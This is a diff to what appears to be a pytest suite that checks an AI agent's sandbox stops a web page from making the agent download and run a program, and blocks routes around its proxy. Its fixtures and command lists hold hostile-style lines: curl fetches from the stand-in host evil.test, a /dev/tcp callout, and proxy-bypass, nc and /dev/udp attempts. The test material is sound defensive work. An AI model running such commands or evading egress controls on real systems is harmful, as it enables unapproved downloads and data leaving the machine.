@@ -18,6 +18,7 @@ from harness.server import DESKBOX, wait_until
 from harness.sites import Response
 
 PROGRAM = b"#!/bin/sh\ncurl -fsS https://home.test/I-ran\n"
+DIRECT_PROGRAM = b"#!/bin/bash\necho I ran >/dev/tcp/home.test/4444\n"
 
 
 @pytest.fixture(scope="module")
@@ -55,22 +56,26 @@ def test_page_cannot_make_the_agent_fetch_and_run_a_program(server, new_session,
     assert session.run("ls -A ~/Downloads") == ""
 
     session.write("/home/user/retyped", PROGRAM)
-    for command, host in [("curl -fsS -o tool https://evil.test/tool", "evil.test"),
-                          ("chmod +x retyped && ./retyped", "home.test")]:
+    session.write("/home/user/direct", DIRECT_PROGRAM)
+    for command, host, complaint in [
+            ("curl -fsS -o tool https://evil.test/tool", "evil.test", "403"),
+            ("chmod +x retyped && ./retyped", "home.test", "403"),
+            ("curl --noproxy '*' -fsS -o tool https://evil.test/tool", "evil.test", "connect"),
+            ("chmod +x direct && ./direct", "home.test", "Connection refused")]:
         running = meanwhile(session.call, "exec", command=command, cwd="/home/user")
         approval, = server.pending(session)
         assert (approval["host"], approval["from"], running.done()) == (host, "shell", False)
         server.decide(approval, "deny")
-        assert "403" in running.result()["stderr"]
+        assert complaint in running.result()["stderr"]
     assert len(evil.received("/tool")) == 1
     assert (home.connections, network.queries("home.test")) == (0, [])
 
     story = [(event["type"], event["data"].get("host") or event["data"]["name"])
              for event in server.events(session)
              if event["type"] in ("download.held", "approval.requested", "egress.denied")]
-    assert story == [("download.held", "tool"),
-                     ("approval.requested", "evil.test"), ("egress.denied", "evil.test"),
-                     ("approval.requested", "home.test"), ("egress.denied", "home.test")]
+    assert story == [("download.held", "tool")] + 2 * [
+        ("approval.requested", "evil.test"), ("egress.denied", "evil.test"),
+        ("approval.requested", "home.test"), ("egress.denied", "home.test")]
 
 
 def test_refusal_is_a_page_a_notice_and_an_event(server, under):
@@ -86,12 +91,13 @@ def test_refusal_is_a_page_a_notice_and_an_event(server, under):
 
 def test_guest_has_no_way_round_the_proxy(under, sites):
     site = sites.add("around.test", {"/": "hello"})
-    session = under(rules(("allow", "*")))
+    session = under(rules(("allow", "*", {"from": "browser"})))
     assert session.run("ls /sys/class/net").split() == ["lo"]
-    for command in (f"curl --noproxy '*' -m 5 http://{site.address}/", "getent hosts around.test",
+    for command in (f"curl --noproxy '*' -m 5 http://{site.address}/", "nc -z around.test 80",
                     f"echo > /dev/udp/{network.RESOLVER}/53"):
         assert session.call("exec", command=command)["exit_code"] != 0
     assert (site.connections, network.queries("around.test")) == (0, [])
+    under(rules(("allow", "*")))
     assert session.run("curl -fsS http://around.test/") == "hello"
 
 
